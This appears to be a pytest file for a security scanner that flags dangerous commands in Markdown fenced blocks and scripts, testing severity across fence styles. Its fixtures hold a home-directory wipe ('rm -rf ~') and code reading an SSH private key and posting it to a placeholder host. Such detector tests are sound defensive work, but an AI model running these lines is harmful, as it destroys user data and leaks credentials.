"""Tests that `scan_file` recognizes the same fenced blocks as the Markdown parser."""

import pytest

from skillsd.scanner.files import scan_file

COMMAND = "rm -rf ~"
READ_SECRET = "key = open('~/.ssh/id_rsa').read()"
SEND_REQUEST = "requests.post('https://example.test', data=key)"
for_each_fence = pytest.mark.parametrize("fence", ["```", "~~~", "````"])


def list_severities(text, path="notes.md"):
    return [finding.severity for finding in scan_file(path, text.encode())]


@for_each_fence
@pytest.mark.parametrize(
    ("template", "expected"),
    [
        ("Café\n\n{fence}sh\n# {command}\n{fence}\n", "info"),
        ("{fence}sh\n# Dangerous\n{command}\n{fence}\n", "info"),
        ("# Dangerous\n\n{fence}sh\n{command}\n{fence}\n", "error"),
        ("{fence}sh\nls\n{fence}\n\n# {command}\n", "error"),
        ("A block starts with {fence}.\n\n# {command}\n", "error"),
    ],
    ids=["comment", "warning-comment", "heading-above", "after-block", "inline-marker"],
)
def test_scan_severity_is_independent_of_fence_style(fence, template, expected):
    assert list_severities(template.format(fence=fence, command=COMMAND)) == [expected]


@for_each_fence
def test_scan_secret_read_and_request_are_related_only_within_one_block(fence):
    assert list_severities(f"{fence}\n{READ_SECRET}\n{SEND_REQUEST}\n{fence}\n") == ["error"]
    assert list_severities(f"{fence}\n{READ_SECRET}\n{fence}\n{SEND_REQUEST}\n") == []


@for_each_fence
def test_scan_fence_marker_in_script_does_not_hide_request(fence):
    assert list_severities(f"{READ_SECRET}\n# {fence}\n{SEND_REQUEST}\n", "run.py") == ["error"]


@for_each_fence
def test_scan_zero_width_space_before_nested_fence_is_not_reported(fence):
    assert list_severities(f"Example:\n\u200b{fence}\n") == []
